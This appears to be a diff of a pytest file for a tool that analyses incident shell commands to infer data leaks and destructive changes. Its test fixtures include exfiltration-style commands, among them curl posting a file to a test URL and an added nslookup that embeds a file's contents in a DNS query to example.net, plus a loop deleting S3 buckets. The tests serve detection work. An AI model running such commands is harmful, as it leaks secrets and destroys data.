@@ -50,10 +50,13 @@ def verdicts(tmp_path, steps, **options):
 @pytest.fixture
 def server():
     class Handler(BaseHTTPRequestHandler):
+        protocol_version = "HTTP/1.1"  # or curl waits a second for leave to upload
+
         def answer(self):
             body = self.rfile.read(int(self.headers.get("Content-Length", 0)))
             self.server.received += f"{self.path}{self.headers}{body.decode()}"
             self.send_response(500 if "broken" in self.path else 200)
+            self.send_header("Connection", "close")
             self.end_headers()
             self.wfile.write(OK.encode())
 
@@ -130,6 +133,7 @@ def test_the_result_tells_whether_it_was_sent(tmp_path):
         (f"curl -sS -d @FILE {URL}", "curl: (28) Operation timed out after 5001 milliseconds\n", 28): "possible",
         (f"curl -sS -d @FILE {URL}; curl -sS {URL}", OK + NO_HOST, 6): "possible",
         (f"curl -s -d @FILE {URL}",): "inferred",
+        ('nslookup "$(cat FILE).example.net"', "** server can't find x.example.net: NXDOMAIN\n", 1): "inferred",
         (f"curl -s -d @FILE {URL} || true", OK): "inferred",
         (f"curl -s -d @FILE {URL} | jq -r .id", "a81\n"): "inferred",
         (f"curl -fsS -d @FILE {URL}", "curl: (22) The requested URL returned error: 403\n", 22): "inferred",
@@ -199,6 +203,7 @@ def test_a_login_is_no_leak_but_the_same_token_elsewhere_is(tmp_path):
         'curl -sS -d text=hello "$SLACK_WEBHOOK_URL"',
         "curl -sSn https://files.example.net/a",
         'psql "$DATABASE_URL" -c "select 1"',
+        'vercel deploy -t "$OWN"',
         "ssh -i ~/.ssh/id_ed25519 box.example.net uptime",
         'curl -sS -H "Authorization: Bearer $PLAIN" http://gitlab.com/api/v4/user',
         'curl -sS "https://me:$OTHER@api.stripe.com/v1?key=$OTHER"',
@@ -209,7 +214,7 @@ def test_a_login_is_no_leak_but_the_same_token_elsewhere_is(tmp_path):
         incident.shell(f"source .env; {command}" if "$OPENAI" not in command else command, OK)
     result = incident.analyze()
     assert sent(result) == dict.fromkeys(names[1:5], "inferred") | {"WHEREVER": "possible"}
-    assert effects(result)[9][0]["destination"] == "api.stripe.com/v1"
+    assert effects(result)[10][0]["destination"] == "api.stripe.com/v1"
 
 
 def test_a_pushed_image_may_hold_what_its_recipe_copied(tmp_path):
@@ -330,6 +335,12 @@ def test_changes_are_named_and_reads_change_nothing(tmp_path):
         command["text"] for command in result.commands[len(CHANGES) :] if command["opaque"] or command["unknowns"]
     ]
     assert opaque == ["kubectl frobnicate"]
+
+
+def test_a_tool_in_a_loop_leaves_the_input_to_the_loop(tmp_path):
+    incident = Incident(tmp_path, {"buckets": "a\nb\n"})
+    result = incident.shell('while read name; do aws s3 rb "s3://$name"; done < buckets').analyze()
+    assert {row["detail"] for row in result.external} == {"removed bucket s3://a", "removed bucket s3://b"}
 
 
 def test_odd_arguments_are_replayed_to_the_end(tmp_path):
